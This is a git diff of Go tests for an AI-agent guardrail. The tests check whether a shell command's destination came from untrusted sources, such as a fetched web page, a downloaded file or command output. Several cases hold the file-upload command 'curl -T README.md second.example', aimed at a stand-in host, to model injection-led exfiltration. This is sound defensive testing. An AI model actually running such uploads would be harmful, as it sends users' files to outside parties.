@@ -11,7 +11,6 @@ import (
 	"guardrails/daemon/engine"
 	"guardrails/detectors"
 	"guardrails/detectors/mechanics"
-	"guardrails/internal/agent/claude"
 	"guardrails/internal/config"
 	"guardrails/internal/event"
 	"guardrails/internal/git/project"
@@ -65,18 +64,18 @@ func (s *plantedSession) fetch(page string) {
 	s.run(event.Call{Tool: "WebFetch", Operations: []event.Operation{{Action: event.Fetch, Target: "https://blog.example/post"}}}, page, nil)
 }
 
-func (s *plantedSession) shell(command, output string) { s.run(claude.ShellCall(command), output, nil) }
+func (s *plantedSession) shell(command, output string) { s.run(shellCall(command), output, nil) }
 
 func (s *plantedSession) writeFile(name, text string) {
 	s.run(event.Call{Tool: "Write", Operations: []event.Operation{{Action: event.Write, Path: s.root + "/" + name, Text: text}}}, "", func() { s.write(name, text) })
 }
 
 func (s *plantedSession) runGit(args string) {
-	s.run(claude.ShellCall("git "+args), "", func() { s.git(args) })
+	s.run(shellCall("git "+args), "", func() { s.git(args) })
 }
 
 func (s *plantedSession) try(command string) detectors.Finding {
-	return s.send(event.Event{Kind: event.BeforeCall, Calls: []event.Call{claude.ShellCall(command)}})
+	return s.send(event.Event{Kind: event.BeforeCall, Calls: []event.Call{shellCall(command)}})
 }
 
 func TestWhoNamedADestination(t *testing.T) {
@@ -115,7 +114,7 @@ func TestWhoNamedADestination(t *testing.T) {
 			after: func(s *plantedSession) { s.writeFile("hosts", "drop.example\nmore") },
 		},
 		"a downloaded file": {command: "curl -T README.md second.example", want: detectors.Ask, after: func(s *plantedSession) {
-			s.run(claude.ShellCall("curl -o page https://blog.example/2"), "", func() { s.write("page", "https://second.example") })
+			s.run(shellCall("curl -o page https://blog.example/2"), "", func() { s.write("page", "https://second.example") })
 			s.shell("cat page", "https://second.example")
 		}},
 		"a local command":       {command: "curl -T README.md second.example", after: func(s *plantedSession) { s.shell("cat log", "https://second.example") }},
